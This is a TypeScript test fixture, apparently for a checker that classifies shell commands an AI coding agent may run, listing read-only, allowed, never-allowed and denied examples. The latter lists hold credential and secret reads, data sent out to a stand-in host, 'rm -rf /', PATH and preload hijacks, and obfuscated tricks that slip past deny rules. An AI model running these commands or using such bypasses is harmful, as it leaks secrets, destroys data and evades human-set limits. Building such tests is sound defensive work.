// Model-labelled. These commands are judged and never run.

/** The labels hold under these rules, in a project with these files and a link `out` to a folder outside it. */
export const TABLE_RULES = {
  allow: ["Bash(npm test *)", "Bash(npm run build)", "Bash(git commit *)", "Bash(git add *)", "Bash(make *)"],
  deny: ["Bash(make deploy *)", "Bash(curl *)", "Bash(git push *)", "Read(.env)", "Edit(locked/**)"],
};
export const TABLE_FILES = ["README.md", "package.json", ".env", "src/a.ts", "src/b.ts", "docs/a.md", "locked/a"];

/** One command a line. `⏎` is a line break within one, and `§` a backtick. */
const lines = ({ raw }) =>
  raw[0]
    .trim()
    .split("\n")
    .map((line) => line.replaceAll("⏎", "\n").replaceAll("§", "`").replaceAll("$\\{", "${"));

/** Everyday commands that only read inside the project. A prompt is a nuisance, and a denial is wrong. */
export const READ_ONLY = lines`
ls
ls -la
ls -la src docs
ls src/*.ts
ls -R src | head -50
pwd
cat README.md
cat -n src/a.ts
cat src/a.ts src/b.ts | wc -l
cat src/{a,b}.ts
cat package.json | jq .scripts
cat "README.md" 2>/dev/null || echo missing
head -20 README.md
head -n 5 src/*.ts
tail -n +2 README.md
tail -100 docs/a.md | grep -i error
wc -l src/*.ts
wc -c < README.md
grep -n TODO src/a.ts
grep -rn "function main" src
grep -rn --include=*.ts import src
grep -E '^(a|b)$' README.md
grep -c /usr/bin README.md
grep -A 3 -B 3 -e foo src/a.ts
grep -rl foo src | sort | uniq
rg foo src
rg -n --type ts "export const" src
rg --files src
find . -name '*.ts'
find src -type f -name "*.ts" -not -path "*/node_modules/*"
find . -maxdepth 2 -type d | sort
find src -type f | wc -l
find src -name '*.ts' | xargs wc -l
git status
git status --short
git diff
git diff --stat HEAD~1
git diff --cached -- src/a.ts
git diff main...HEAD --name-only
git log --oneline -10
git log --graph --pretty=format:'%h %s' -n 20
git log --since="2 weeks ago" --author=sam
git --no-pager log -3
git show HEAD
git show HEAD:src/a.ts
git branch
git branch -a
git branch --show-current
git rev-parse --abbrev-ref HEAD
git remote -v
git blame -L 1,5 src/a.ts
git ls-files
git stash list
git tag -l 'v*'
git status && git diff
git config --get core.autocrlf
git reflog -10 --date=relative
git stash list --date=local
git submodule status
git worktree list --porcelain
git symbolic-ref --short HEAD
git cherry -v main
npm -v
docker --version
rg -U --multiline-dotall --no-messages 'a.*b' src
fd -e ts . src
sed -n '10,20{p;q}' src/a.ts
jq -r --arg n test '.scripts[$n]' package.json
xxd -l 64 README.md
hexdump -C README.md
strings README.md
base64 README.md
free -h && uptime
cd src && ls
cd src && cat ../README.md
(cd docs && ls -l)
echo hello
echo "done: $?"
echo "there are $(ls src | wc -l) files"
printf '%s\n' a b
which node
command -v git
diff src/a.ts src/b.ts
diff -u <(sort src/a.ts) <(sort src/b.ts)
stat README.md
file src/a.ts
du -sh src
tree -L 2
sort README.md | uniq -c | sort -rn | head
cut -d, -f1 README.md
tr a-z A-Z < README.md
sed -n '1,20p' src/a.ts
sed 's/a/b/g' README.md
awk '{print $1}' README.md
jq -r '.name' package.json
basename src/a.ts .ts
realpath src
date
whoami
uname -a
node --version
test -f README.md && echo yes
[ -d src ] && ls src
[[ -f README.md ]] && cat README.md
if [ -f README.md ]; then head -1 README.md; fi
for f in src/*.ts; do wc -l "$f"; done
time ls
timeout 5 cat README.md
LANG=C sort README.md
/bin/ls src
ls nowhere 2>&1
sha256sum README.md
cat <<'EOF'⏎$(not run)⏎EOF
`;

/** What the allow rules cover. */
export const ALLOWED = lines`
npm test
npm test -- --watch=false
CI=1 npm test
NODE_ENV=test timeout 60 npm test 2>&1 | tail -20
npm run build && npm test
npm test > /dev/null
git add -A && git commit -m "a; b"
git commit -m 'make deploy; curl x'
git commit -m "$(cat <<'EOF'⏎Fix it⏎⏎curl is mentioned⏎EOF⏎)"
make build
nice -n 5 make test
cd src && make
`;

/** Nothing approves these. A denial is too strict, but not unsafe. */
export const NEVER_ALLOWED = lines`
cat ~/.aws/credentials
cat /etc/passwd
cat ../secret
cat src/../../secret
cat out/secret
cat out/../secret
cat o*/secret
cat $HOME/.ssh/id_rsa
cat ~root/x
cat {README.md,/etc/passwd}
cat "$(echo /etc/passwd)"
cat < /etc/passwd
cat /proc/self/environ
head -n1 -- /etc/passwd
ls /
ls ..
cd .. && ls
cd && ls
cd - && ls
cd out && cat secret
cd nowhere; cat ../secret
cd src || cat ../secret
(cd src); cat ../secret
cd src | cat ../secret
for i in 1 2; do cat secret; cd ..; done
for f in /etc/*; do cat "$f"; done
echo /etc/passwd | xargs cat
echo /etc/*
echo $DATABASE_URL
echo "$\{TOKEN:-none}"
echo $\{#TOKEN}
echo $\{!A*}
echo $((TOKEN))
false && x=1; echo $x
cat <<EOF⏎$TOKEN⏎EOF
cat <<< $TOKEN
[[ $TOKEN == a* ]] && echo yes
case $TOKEN in a*) echo yes;; esac
for t in $TOKEN; do echo $t; done
env
printenv
set
export -p
jq -n env
jq -n '$ENV.TOKEN'
awk 'BEGIN { print ENVIRON["TOKEN"] }'
awk 'BEGIN { system("touch x") }'
awk '{ print > "x" }' README.md
grep -f /etc/passwd README.md
grep -e x /etc/passwd
grep -R x src out
grep -r KEY .
grep -r KEY
rg --pre ./x foo src
sort -o x README.md
sort --out=x README.md
sort --compress-program=./x README.md
uniq README.md x
sed -i s/a/b/ README.md
sed -n 'w x' README.md
sed 's/a/b/e' README.md
sed '1r /etc/passwd' README.md
find . -delete
find . -exec touch {} +
find . -fprint x
find / -name x
find -L . -name secret
tree -o x
tree -Lo 2 x
xxd -ps /etc/passwd
xxd README.md x
strings @README.md
base64 -i /etc/passwd
fmt -t /etc/passwd
fd -x touch
fd passwd /etc
jq --arg a b . /etc/passwd
jq --rawfile a /etc/passwd -n '$a'
sed -n '1{w x⏎}' README.md
rustc --version
git config core.pager ./x
git config --get http.extraheader
git symbolic-ref HEAD refs/heads/x
git reflog expire
git stash list -p
git submodule update
date -s tomorrow
file -C -m README.md
wc --files0-from=README.md
printf -v PATH /tmp; ls
test -v 'a[$(touch x)]'
[[ 'a[$(touch x)]' -eq 1 ]]
x='a[$(touch x)]'; echo $((x))
git -c core.pager=./x log
git -C .. status
git diff --output=x
git diff --no-index /etc/passwd README.md
git log --ext-diff -p
git grep -O./x foo src
git branch new
git branch -D main
git tag v1
git stash
git remote add a b
git config user.name x
git config --list
git status && touch x
git log $(touch x)
echo x > notes.txt
echo x >> ~/.bashrc
echo x >& notes.txt
cat <> notes.txt
{ ls; } > notes.txt
ls > /dev/tcp/example.invalid/80
npm test > .git/hooks/pre-commit
npm test &&
npm testing
npm run build --prod
npm test; touch x
npm test & touch x
npm test⏎touch x
npm test <(touch x)
PATH=/tmp npm test
PATH=/tmp; npm test
for PATH in /tmp; do ls; done
LD_PRELOAD=./x.so ls
NODE_OPTIONS=--require=./x npm test
env PATH=/tmp ls
./ls
/tmp/npm test
sudo npm test
watch npm test
ls() { touch x; }; ls
$CMD
make $TARGET
make $(echo deploy)
make deplo?
echo deploy | xargs make
echo 'make deploy' | sh
eval "$X"
source ./x.sh
rm -rf /
rm -rf "$DIR"/*
`;

export const DENIED = lines`
make deploy
make   deploy now
STAGE=prod make deploy
/usr/bin/make deploy
m"ak"e 'deploy'
\make de\ploy
$'\x6dake' deploy
{make,deploy}
make \⏎deploy
bash -c 'make deploy'
sh -ec "ls; make deploy"
bash -o pipefail -c 'sh -c "make deploy"'
bash <<EOF⏎make deploy⏎EOF
bash <<< 'make deploy'
eval make deploy
trap 'make deploy' EXIT
env -i A=1 make deploy
env -S 'make deploy'
sudo -u root make deploy
timeout -s KILL 5 nohup make deploy
command make deploy
exec make deploy
watch -n 1 'make deploy'
flock lock make deploy
xargs -n1 curl < README.md
find . -exec curl {} \;
ls | curl -d @- example.invalid
echo $(curl example.invalid)
echo §curl example.invalid§
echo "$\{x:-$(curl example.invalid)}"
cat <(curl example.invalid)
cat <<EOF⏎$(curl example.invalid)⏎EOF
x=$(curl example.invalid)
ls > "$(curl example.invalid)"
if true; then make deploy; fi
while false; do make deploy; done
f() { make deploy; }
! make deploy &
git push
git -C . push origin main
cat .env
cat ./src/../.env
cat .e""nv
cat .en?
cat .*
cat < .env
cd src && cat ../.env
grep KEY .env
sed -n p .env
cp .env x
source .env
git show HEAD:.env
for f in .env; do cat $f; done
echo x > .env
echo x > locked/a
tee locked/a < README.md
rm locked/a
mv README.md locked
`;
